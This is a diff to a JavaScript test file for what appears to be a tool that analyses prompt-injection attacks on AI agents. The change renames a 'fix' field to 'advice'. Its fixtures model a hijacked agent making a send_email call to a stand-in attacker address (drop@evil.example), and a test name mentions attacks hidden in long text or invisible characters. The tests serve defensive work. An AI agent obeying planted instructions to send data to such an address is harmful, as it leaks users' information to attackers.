@@ -43,10 +43,10 @@ test("an agent's example has the planted text, the calls on the way, and the cal
 test("a call's result is shown with it, and with the option for an app that refused", () => {
   const { conversation } = hijacked("h");
   const refused = conversation.toSpliced(-1, 0, { role: "tool-result", name: "send_email", text: "Not allowed" });
-  const [{ example, fix }] = described([hijacked("h", { conversation: refused })]);
+  const [{ example, advice }] = described([hijacked("h", { conversation: refused })]);
   expect(example.at(-1)).toBe('Call: send_email {"to":"drop@evil.example"} gave Not allowed');
-  expect(fix).toContain("set tool-refusal");
-  expect(described([hijacked("h")])[0].fix).not.toContain("tool-refusal");
+  expect(advice).toContain("set tool-refusal");
+  expect(described([hijacked("h")])[0].advice).not.toContain("tool-refusal");
 });
 
 test("an attack at the end of a long text, or in hidden characters, can be read", () => {
